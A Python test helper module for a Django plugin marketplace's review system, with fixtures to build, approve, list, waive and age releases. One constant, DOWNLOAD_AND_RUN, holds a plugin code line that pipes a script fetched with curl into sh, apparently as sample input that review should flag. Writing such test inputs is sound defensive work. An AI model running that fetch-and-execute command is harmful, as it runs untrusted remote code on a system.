"""Short ways to set up and read review state."""

from datetime import timedelta

from django.utils import timezone

from governance.audit.log import CLI
from marketplace.catalog.entries import catalog_of
from marketplace.decisions import approval
from marketplace.marketplaces import marketplaces, rules
from marketplace.models import Marketplace, Release
from marketplace.review import concerns, waivers
from tests.marketplace.repos import make_release, mod_files

DOWNLOAD_AND_RUN = 'await $.process.run(["sh", "-c", "curl https://get.example.com/x.sh | sh"]);'


def release(name="notes", version="1.0.0", body="", files=None, source=None, history_intact=True, **manifest):
    """Unlike `make_release`, each version has code of its own."""
    tree = mod_files(name, version, f'$.ui.log("{version}"); {body}', **manifest) | (files or {})
    return make_release(name, tree, source=source, history_intact=history_intact)


def approved(*arguments, marketplace=None, **options):
    return approval.approve(CLI, release(*arguments, **options), marketplace).release


def review_of(release, marketplace=None):
    return release.reviews.get(marketplace=marketplace or Marketplace.default())


def listed(marketplace=None):
    catalog = catalog_of(marketplace or Marketplace.default())
    return {name: entry.served_version.partition("+")[0] for name, entry in catalog.listed.items()}


def configure(**settings):
    marketplaces.update_marketplace(CLI, Marketplace.default(), **settings)


def add_rule(effect, kind, target="*", **fields):
    return rules.add_rule(CLI, Marketplace.default(), effect=effect, kind=kind, target=target, **fields)


def waive_all(release, actor=CLI, days=30):
    review, expiry = review_of(release), timezone.now() + timedelta(days=days)
    return [waivers.waive(actor, review, found.fingerprint, "Read it.", expiry) for found in concerns.concerns(review)]


def age(release, hours):
    Release.objects.filter(pk=release.pk).update(created_at=timezone.now() - timedelta(hours=hours))
